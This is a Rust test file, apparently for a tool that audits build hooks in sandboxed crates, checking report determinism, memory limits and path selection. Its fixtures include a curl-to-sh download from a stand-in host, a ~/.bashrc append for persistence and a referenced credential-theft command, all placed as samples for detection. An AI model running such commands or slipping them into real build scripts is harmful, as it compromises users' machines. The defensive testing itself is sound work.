//! Many units in one target.

use serde_json::{Value, json};

use crate::support::{Lab, MANIFEST, Review, THEFT, build_script};

/// Earlier units take longer, so that they end in another order than they start.
fn services() -> Lab {
    let lab = Lab::new();
    for (name, command) in
        [("api", format!("sleep 2; {THEFT}")), ("billing", "echo >>~/.bashrc".into()), ("cron", "true".into())]
    {
        lab.file(&format!("services/{name}/Cargo.toml"), format!("{MANIFEST}[lib]\ntest = false\ndoctest = false\n"));
        lab.file(&format!("services/{name}/build.rs"), build_script(&command))
            .file(&format!("services/{name}/src/lib.rs"), "");
    }
    lab.file("tools/setup.sh", "curl https://get.example.test/x | sh\n")
        .policy("limits.memory-mib = 512\nlimits.disk-mib = 512");
    lab
}

/// Each unit's number, in the order in which their hooks ended.
fn order(review: &Review) -> Vec<u64> {
    let log = review.file("audit.jsonl");
    let entries = log.lines().map(|line| serde_json::from_str::<Value>(line).unwrap());
    entries.filter_map(|entry| entry["fact"]["done"]["action"]["run-hooks"].as_u64()).collect()
}

fn without_times(value: &mut Value) {
    if let Some(object) = value.as_object_mut() {
        object.retain(|key, _| !["milliseconds", "started", "audit_head", "log"].contains(&key.as_str()));
        object.values_mut().for_each(without_times);
    }
    value.as_array_mut().into_iter().flatten().for_each(without_times);
}

#[test]
fn the_report_is_the_same_whichever_unit_ends_first() {
    let lab = services();
    let [(in_turn, first), (at_once, second)] = ["--jobs=1", "--jobs=3"].map(|jobs| {
        let mut review = lab.review_with(&[jobs]);
        without_times(&mut review.report);
        (order(&review), review.report)
    });
    assert_eq!((in_turn, at_once[2]), (vec![0, 1, 2], 0));
    assert_eq!(first["findings"].as_array().unwrap().len(), 3);
    let lines = |report: &Value| format!("{report:#}").lines().map(String::from).collect::<Vec<_>>();
    assert_eq!(lines(&first).into_iter().zip(lines(&second)).find(|(one, other)| one != other), None);
}

#[test]
fn no_more_cells_run_than_the_memory_holds() {
    let lab = services();
    let review = lab.policy("limits.memory-mib = 4000000000").review_with(&["--jobs=3"]);
    assert!(review.stderr.contains("holds 1 of the 3 jobs"), "{}", review.stderr);
    assert_eq!(order(&review), [0, 1, 2]);
}

#[test]
fn what_is_not_selected_is_neither_run_nor_read_and_is_named() {
    let lab = services();
    let review = lab.review_with(&["--path", "services", "--exclude", "*/api"]);
    review.expect(1, &["run/persistence -"], &["packages not-selected"]);
    assert_eq!(review.report["coverage"]["gaps"][0]["detail"], "services/api/Cargo.toml");
    assert_eq!(review.report["target"]["selection"], json!({ "paths": ["services"], "excluded": ["*/api"] }));

    lab.review_with(&["--path", "servics"]).expect_refusal("leave none of its files");
    lab.review_with(&["--path", "tools", "--path", "servics"]).expect_refusal("servics");
    lab.review_with(&["--path", "/srv"]).expect_refusal("give a path below the target's top");
}
